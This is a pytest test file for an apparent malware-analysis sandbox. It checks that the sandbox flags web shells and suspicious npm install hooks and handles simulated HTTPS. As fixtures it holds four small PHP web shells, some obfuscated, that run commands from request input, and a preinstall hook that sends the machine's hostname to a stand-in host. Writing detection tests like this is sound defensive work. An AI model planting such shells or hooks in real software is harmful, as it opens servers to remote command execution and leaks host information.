"""What runtimes need in order to show themselves: a request, and an authority that they trust."""

import io
import json
import subprocess
import tarfile
import zipfile

import pytest

from tests.appliance import blocking, findings

pytestmark = [pytest.mark.guest, pytest.mark.full]

SHELLS = {
    "plain": 'if (isset($_GET["c"])) system("echo " . escapeshellarg($_GET["c"]));',
    "made-up name": '$in = "_" . "POST"; $name = strrev("ssap"); if (isset($$in[$name])) eval($$in[$name]);',
    "wrapped": '$run = "pass" . "thru"; if ($said = $_COOKIE["k"] ?? "") $run(base64_decode($said));',
    "in a header": 'if (!empty($_SERVER["HTTP_X_RUN"])) echo `{$_SERVER["HTTP_X_RUN"]}`;',
}
JAVA = """class Main { public static void main(String[] a) throws Exception {
    new java.net.URL("https://java.example/a").openStream().read(); } }"""
WITH_OWN_LIST = """import shutil, ssl, urllib.request
shutil.copy("/usr/share/ca-certificates/mozilla/ISRG_Root_X1.crt", "/tmp/cacert.pem")
urllib.request.urlopen("https://certifi.example/a", context=ssl.create_default_context(cafile="/tmp/cacert.pem"))
"""


def urls(report):
    return [request["url"] for request in report["network"]["http"]]


@pytest.mark.parametrize("name", SHELLS)
def test_a_web_shell_is_sent_what_it_reads(appliance, name):
    assert "web_shell_answers" in findings(appliance.analyze(appliance.sample(f"<?php {SHELLS[name]}", "a.php")))


def test_an_ordinary_page_is_served_and_stays_clean(appliance):
    report = appliance.analyze(appliance.sample('<?php echo htmlspecialchars($_GET["name"] ?? "you");', "a.php"))
    assert "web request" in [process["phase"] for process in report["processes"]]
    assert report["findings"] == []
    assert report["verdict"] == "clean"


def test_java_trusts_the_simulated_internet(appliance):
    source = appliance.sample(JAVA, "Main.java")
    subprocess.run(["javac", "--release", "11", source], check=True)
    with zipfile.ZipFile(jar := appliance.folder / "a.jar", "w") as packed:
        packed.writestr("META-INF/MANIFEST.MF", "Main-Class: Main\n")
        packed.write(source.with_suffix(".class"), "Main.class")
    assert urls(appliance.analyze(jar)) == ["https://java.example/a"]


def test_a_list_of_authorities_that_the_sample_brings_gains_ours(appliance):
    report = appliance.analyze(WITH_OWN_LIST)
    assert urls(report) == ["https://certifi.example/a"]
    assert blocking(report) == {}


def test_an_install_hook_that_reports_on_its_host_is_suspicious(appliance):
    hook = (
        'require("https").get("https://hook.example/" + btoa(require("os").hostname() + " and more"), r => r.resume())'
    )
    manifest = json.dumps({"name": "hook", "version": "1.0.0", "scripts": {"preinstall": "node index.js"}})
    with tarfile.open(package := appliance.folder / "hook-1.0.0.tgz", "w:gz") as archive:
        for name, text in {"package.json": manifest, "index.js": hook}.items():
            entry = tarfile.TarInfo(f"package/{name}")
            entry.size = len(text)
            archive.addfile(entry, io.BytesIO(text.encode()))
    report = appliance.analyze(package)
    assert "package_reports_on_its_host" in findings(report)
    assert report["verdict"] == "suspicious"
